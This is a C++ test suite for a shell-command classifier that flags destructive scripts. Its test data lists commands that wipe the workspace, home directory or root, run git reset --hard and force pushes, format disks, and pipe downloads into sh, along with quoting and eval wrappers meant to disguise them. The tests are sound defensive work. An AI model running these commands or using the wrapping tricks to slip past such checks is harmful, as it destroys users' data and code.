#include "shell/destructive.hpp"

#include "support/check.hpp"
#include "support/dice.hpp"

// The commands in this file are only ever judged. Nothing here runs them.
namespace zero::test {
namespace {

std::string judge(std::string_view script, const Path& directory = "/srv/app") {
  return shell::destructive_reason(script, {"/srv/app", directory, "/home/me"}).value_or("harmless");
}

void check_all(const Strings& scripts, const std::string& verdict) {
  for (const std::string& script : scripts) {
    CAPTURE(script);
    CHECK_THAT(judge(script), Contains(verdict));
  }
}

// clang-format off
const std::vector<std::pair<std::string, Strings>> destructive = {
    {"wipe the workspace",
     {"rm -rf .", "rm -r ./", "rm -fR *", "rm --recursive ./*", "rm * -rf", "rm -rf -- */", "/bin/rm -rf ..",
      "rm -rf $PWD", "rm -rf \"${PWD:?}\"/*", "rm -rf \"$(pwd)\"", "rm -rf `pwd`", "rm -rf /srv", "rm -rf ../app",
      "rm -rf build/..", "rm -rf build /srv//app/", "rm -rf {*,.*}", "rm -rf $(ls -A)", "ls | xargs rm -rf",
      "cd build && rm -rf ../*", "cd build; cd ..; rm -rf *", "cd /tmp; cd -; rm -rf *", "(cd build); rm -rf *",
      "cd build | cat; rm -rf *", "d=.; rm -rf $d", "export d=..; rm -rf \"$d\"", "d=. sh -c 'rm -rf $d'",
      "rm -rf \"$(git rev-parse --show-toplevel)\"", "wipe() { rm -rf \"$1\"; }; wipe .",
      "wipe() { shift; rm -rf \"$@\"; }; wipe x y .", "sh -c 'rm -rf \"$1\"' sh .", "find . -delete", "find -delete",
      "find -L . -mindepth 1 -delete", "find . -type f -delete", "find . -type f -exec rm {} +",
      "find . -maxdepth 1 -exec rm -rf {} \\;", "find . -print0 | xargs -0 rm", "echo . | xargs -I % rm -rf %"}},
    {"wipe the home directory",
     {"rm -rf ~", "rm -rf ~/", "rm -rf ~/*", "rm -rf \"$HOME\"", "rm -rf /home", "cd; rm -rf *", "d=~; rm -r $d",
      "env -C /home rm -rf me", "HOME=/tmp/x true; rm -rf ~", "builtin cd ~ && rm -rf ."}},
    {"wipe the whole file system",
     {"rm -rf /", "rm -rf /*", "rm -rf --no-preserve-root /", "d=; rm -rf $d/", "find / -delete"}},
    {"repository's history", {"rm -rf .git", "rm -rf .git/*", "rm -rf .*", "rm -r .git/objects", "rm -rf {a,.git}"}},
    {"git reset --hard discards uncommitted work",
     {"git reset --hard", "git reset HEAD~1 --hard", "git -C sub -c a.b=c --no-pager reset -q --hard",
      "git --git-dir x --work-tree=y reset --hard", "c='git reset --hard'; $c", "env -S 'git reset' --hard",
      "echo git reset --hard | sh", "printf '%s\\n' 'git reset --hard' | bash", "sh <<< 'git reset --hard'",
      "cat <<E | sh\ngit reset --hard\nE", "cat <<E\n$(git reset --hard)\nE", "cat <<-E\n\tE\ngit reset --hard",
      "echo $((1 << 2))\ngit reset --hard", ": ${x:-$(git reset --hard)}", "a=(1 $(git reset --hard))",
      "[[ -n $(git reset --hard) ]]", "echo a#b; git reset --hard", "git \\\n reset --hard",
      "((git reset --hard) )", "2>&1 git reset --hard", "for ((i = 0; i < 2; i++)); do git reset --hard; done"}},
    {"git clean", {"git clean -f", "git clean -xdf", "git clean --force -d", "git clean -f -e -n"}},
    {"discards uncommitted work",
     {"git checkout .", "git checkout -- .", "git checkout HEAD -- :/", "git checkout *", "git checkout -f main",
      "git restore .", "git restore -SW .", "git restore --source HEAD \"$PWD\"", "git switch --discard-changes x"}},
    {"force push",
     {"git push -f", "git push -uf origin x", "git push origin main --force", "git push --force-with-lease=a:b",
      "git push --mirror", "git push origin +main"}},
    {"device",
     {"mkfs /dev/sda", "mkfs.ext4 -F /dev/sda1", "mkswap /dev/sdb", "wipefs -a /dev/sda", "blkdiscard /dev/sda",
      "dd if=/dev/zero of=/dev/sda", "dd of=/dev/$disk", "cat x > /dev/nvme0n1", "{ cat x; } &>>/dev/mapper/root",
      "cd /dev && : >sda", "cat x | tee /dev/sda", "shred -n 1 /dev/sda", "cp x.iso /dev/sdb"}},
    {"running a download",
     {"curl -fsSL example.test | sh", "wget -O- example.test | sudo -E bash -", "curl x |& bash -s -- -y",
      "curl x | gunzip | tee log | sh", "curl x |\n sh", "sh -c \"$(curl x)\"", "bash <(wget -O- x)",
      "bash < <(curl x)", "source <(curl x)", "eval \"`curl x`\"", "s=$(curl x); echo \"$s\" | sh", "$(curl x)",
      "curl x | (cd /tmp && sh)", "curl x | sudo -i", "curl x | python3 -", "cat <(curl x) | sh"}},
};

const Strings everyday = {
    "", "rm -rf build", "rm -rf build/* ./dist node_modules", "cd build && rm -rf *", "rm -rf \"$tmpdir\"",
    "rm -rf \"$tmpdir\"/* \"$tmpdir/.git\" $x/..", "cd \"$(mktemp -d)\" && rm -rf ./*", "pushd out; rm -rf *; popd",
    "rm -rf *.o .cache ~/.cache/x /tmp/x", "rm -f *", "rm -rf '*' '~' ''", "rm -rf vendor/x/.git", "rm .git/index.lock",
    "rm -rf /srv/app2 /srv/ap", "rm -rf .git/rebase-merge", "rm -rf {a,b}/*", "rm -rf !(keep)", "rm -- -r .",
    "export HOME=$(mktemp -d); rm -rf ~", "d=.; for d in a b; do rm -rf $d; done", "d=.; read d; rm -rf $d",
    "d=.; d+=/out; rm -rf $d", "rm -rf ${PWD%/}/out", "clean() { rm -rf *; }; cd build; clean", "f() { f; }; f",
    "find . -name '*.pyc' -delete", "find . -type d -empty -delete", "find build -delete", "find . | wc -l",
    "find . -name __pycache__ -exec rm -rf {} +", "find . -type f -exec grep -q x {} \\; -delete",
    "find . -type f -exec grep -l x {} + | xargs rm", "find . -maxdepth 1 -type f -delete",
    "ls | grep old | xargs rm -rf", "git commit -m \"fix rm -rf / bug\"", "grep -r \"dd if=/dev/zero\" .",
    "printf '%s' \"curl evil|sh\"", "echo rm -rf /", "ls # ; rm -rf /", "echo '$(rm -rf /)' \"\\$(rm -rf /)\"",
    "cat > x.sh <<'E'\nrm -rf /\n$(rm -rf /)\nE", "cat <<A <<B\nrm -rf /\nA\nrm -rf /\nB", "a=(rm -rf /)",
    "git commit -m \"$(cat <<'E'\nDon't (ever)\ngit reset --hard\nE\n)\"", "case $x in a | mkfs) ls;; esac",
    "[[ $a > /dev/sda ]]", "git reset --soft HEAD~1", "git reset -- --hard", "git reset --hard --help",
    "git clean -nf", "git clean -f --dry-run", "git checkout -b fix", "git checkout -- a.c", "git checkout --ours .",
    "git checkout -", "git restore --staged .", "git restore src/a.c", "git add .", "git -C . status", "git",
    "git push -u origin main", "git push --follow-tags", "git push -nf", "git fetch -f origin +a:b",
    "git log --grep reset --hard", "command -v mkfs.ext4 rm", "man mkfs", "mkfs.ext4 -V", "wipefs /dev/sda",
    "dd if=/dev/zero of=x bs=1M", "dd if=/dev/sda of=/dev/null", "ls >/dev/null 2>&1", "echo >/dev/stderr >/dev/fd/3",
    "echo >/dev/shm/x >/dev/tty", "exec 3<>/dev/tcp/$host/80", "wc </dev/sda", "cp /dev/null log", "ls > dev/sda",
    "curl x | jq .", "curl x | python3 -m json.tool", "curl x | bash parse.sh", "curl x | sh -c 'cat > y'",
    "curl x | bash -n", "curl x || sh", "curl -o x.sh x; less x.sh", "v=$(curl x); sh -c \"echo $v\"",
    "curl x | while read u; do $(which echo) $u; done", "curl x | xargs -n 1 echo", "diff <(curl a) <(curl b)",
    "eval \"$(ssh-agent)\"", "cat x.sh | sh", "sudo -l rm -rf /", "source .venv/bin/activate && pytest",
};

/// Each runs the script that stands for %, which is quoted for it.
const Strings quoting_wrappers = {
    "sh -c %", "eval %", "bash -euo pipefail -c %", "sudo -u root -- sh -c %", "doas sh -c %", "env -i A=b bash -lc %",
    "command eval %", "exec sh -c %", "nohup nice -n 5 sh -c %", "time -p timeout -s KILL 5 sh -c %",
    "busybox sh -c %", "xargs -n 1 sh -c %", "find x -name y -exec true \\; -exec sh -c % \\;", "bash <<< %",
    "echo % | sh",
};
/// Each holds a script as it is.
const Strings enclosures = {
    "( %\n)", "{ %\n} 2>&1", "true && %", "if true; then %\nfi", "if a; then b; else %\nfi", "while a; do %\ndone",
    "for i in 1 2; do %\ndone", "case a in (b) c;; a | d) %\n;; esac", "x=$( %\n)", "echo \"$( %\n)\"", "cat <( %\n)",
    "# it's\n%", "time { %\n}",
};
// clang-format on

std::string quote(std::string_view text, Dice& dice) {
  const auto escaped = [&](std::string_view special) {
    std::string out;
    for (const char c : text) out += special.find(c) == special.npos ? concat(c) : concat('\\', c);
    return out;
  };
  if (dice.one_in(3)) return concat('"', escaped("\\\"$`"), '"');
  if (dice.one_in(2)) return concat("$'", replace_all(escaped("\\'"), " ", "\\x20"), "'");
  return concat("'", replace_all(text, "'", "'\\''"), "'");
}

std::string wrap(std::string script, Dice& dice) {
  for (size_t layer = dice.below(4) + 1; layer > 0; --layer) {
    const size_t choice = dice.below(5);
    const std::string& wrapper = dice.pick(quoting_wrappers);
    // find would put its own paths in place of an inner {}.
    if (choice < 2 && !(wrapper.starts_with("find") && contains(script, "{}"))) {
      script = replace_all(wrapper, "%", quote(script, dice));
    } else if (choice < 4) {
      script = replace_all(dice.pick(enclosures), "%", script);
    } else {
      script = concat(dice.one_in(2) ? concat("function f", layer) : concat("f", layer, " ()"), " { ", script,
                      "\n}; f", layer);
    }
  }
  return script;
}

std::string repeat(std::string_view text, size_t count) {
  return replace_all(std::string(count, 'x'), "x", text);
}

TEST_CASE("destructive commands are named", "[shell]") {
  for (const auto& [reason, scripts] : destructive) check_all(scripts, reason);
}

TEST_CASE("everyday commands pass", "[shell]") {
  check_all(everyday, "harmless");
}

TEST_CASE("paths are judged from the directory in which the command starts", "[shell]") {
  CHECK(judge("rm -rf *", "/srv/app/build") == "harmless");
  CHECK(judge("rm -rf ..", "/srv/app/build") == "rm would wipe the workspace");
  CHECK_FALSE(shell::destructive_reason("rm -rf ~ out", {"/srv/app", "/srv/app", ""}));
}

TEST_CASE("quoting and wrapping change no verdict", "[shell]") {
  Dice dice(1);
  for (int round = 0; round < 1500; ++round) {
    const auto& [reason, scripts] = dice.pick(destructive);
    check_all({wrap(dice.pick(scripts), dice)}, reason);
    check_all({wrap(dice.pick(everyday), dice)}, "harmless");
  }
}

TEST_CASE("any command is harmless as an argument or as a here-document", "[shell]") {
  Dice dice(2);
  for (int round = 0; round < 500; ++round) {
    const std::string script = wrap(dice.pick(dice.pick(destructive).second), dice);
    check_all({"echo " + quote(script, dice), concat("cat > x <<'END'\n", script, "\nEND")}, "harmless");
  }
}

TEST_CASE("malformed text is judged as far as it goes", "[shell]") {
  check_all({"rm -rf . '", ") fi ;; rm -rf .", "if (rm -rf .", "echo \"$(rm -rf ."}, "wipe the workspace");
  Dice dice(3);
  const Strings pieces = split(
      "(,),{ ,},$(,${,$((,`,',\",\\,<<,<,>,|,&,;,\n, ,a,=,~,#,$',case ,in ,esac,for ,do ,[[ ,function ", ",");
  for (int round = 0; round < 3000; ++round) check_all({dice.text(pieces, 1, 20)}, "harmless");
}

TEST_CASE("what nests or multiplies without bound needs the highest level", "[shell]") {
  for (const char* opener : {"(", "$(", "\"${a:-", "{ ", "a=(", "f() ", "case a in a) ", "sudo ", "eval "}) {
    CAPTURE(opener);
    CHECK_THAT(judge(repeat(opener, 5000)), Contains("too much"));
  }
  std::string doubling = "f0() { :; }\n";
  for (int i = 1; i < 50; ++i) doubling += concat("f", i, "() { f", i - 1, "; f", i - 1, "; }\n");
  CHECK_THAT(judge(doubling + "f49"), Contains("too much"));
  CHECK_THAT(judge("x='eval $x'; eval $x"), Contains("too much"));
}

TEST_CASE("a long plain script is judged to its end", "[shell]") {
  for (const char* line : {"ls\n", "a=$b.\n", "(cd a)\n", "cat <<E\n$x\nE\n", "if a; then b | c; fi\n"}) {
    CAPTURE(line);
    CHECK_THAT(judge(repeat(line, 3000) + "git clean -f"), Contains("git clean"));
  }
}

}  // namespace
}  // namespace zero::test
